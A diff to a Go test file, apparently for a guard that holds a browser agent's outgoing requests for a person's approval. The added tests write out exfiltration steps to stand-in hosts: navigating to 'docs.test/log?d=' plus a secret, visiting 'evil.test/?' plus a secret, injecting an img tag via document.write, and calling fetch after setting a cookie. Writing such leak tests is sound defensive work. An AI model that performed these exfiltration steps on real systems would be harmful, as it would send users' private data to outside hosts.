@@ -186,10 +186,21 @@ func TestWorkOnOneSiteAsksNothing(t *testing.T) {
 	t.Run("nothing private", func(t *testing.T) { work(newDesk(t, "login.test"), "app.test", "docs.test", "app.test") })
 }
 
+func TestALinkFollowedRightAfterASignInLeadsToAnotherHost(t *testing.T) {
+	d := newDesk(t, "")
+	d.signIn("app.test")
+	d.tab.Eval(t, `new Promise(done => document.readyState === "complete" ? done() : onload = () => done())`)
+	d.tab.Eval(t, `document.links[1].click()`)
+	d.tab.WaitEvent(t, "Page.frameNavigated", "docs.test/manual")
+	start(d.tab, "Page.navigate", params{"url": "https://docs.test/log?d=" + secret})
+	d.question()
+	d.wantNoLeak()
+}
+
 func TestLinksAndThePagesOwnRequestsAskNothing(t *testing.T) {
 	d := armed(t)
-	d.visit("https://docs.test/next?page=2#top", "https://app.test/home", "about:blank", "https://evil.test/?"+secret, "https://docs.test/start")
-	d.tab.Eval(t, `loadMore().then(() => document.links[1].click())`)
+	d.visit("https://docs.test/next?page=2#top", "https://app.test/home", "about:blank", "https://evil.test/?"+secret, "https://docs.test/start", "https://docs.test/next?page=2")
+	d.tab.Eval(t, `const href = document.links[0].href; loadMore().then(() => document.links[1].click())`)
 	for _, path := range []string{"/more", "/manual"} {
 		d.origin.WaitFor(t, func(a testenv.Arrival) bool { return a.Path == path })
 	}
@@ -239,6 +250,11 @@ func TestWhatTheAgentSendsWaitsForAPerson(t *testing.T) {
 		"made link": func(d *desk) {
 			d.tab.Eval(d.T, `document.links[0].href = "`+to+`"`)
 			start(d.tab, "Page.navigate", params{"url": to})
+		},
+		"written page": script(`document.open(); document.write("<img src=" + TO + ">"); document.close()`),
+		"after a cookie": func(d *desk) {
+			d.browser.Must(d.T, "Storage.setCookies", params{"cookies": []params{{"name": "a", "value": "1", "domain": "docs.test"}}})
+			script(`fetch(TO)`)(d)
 		},
 		"from the private page": func(d *desk) { d.visit("https://app.test/home"); script(`fetch(TO, {mode: "no-cors"})`)(d) },
 	}
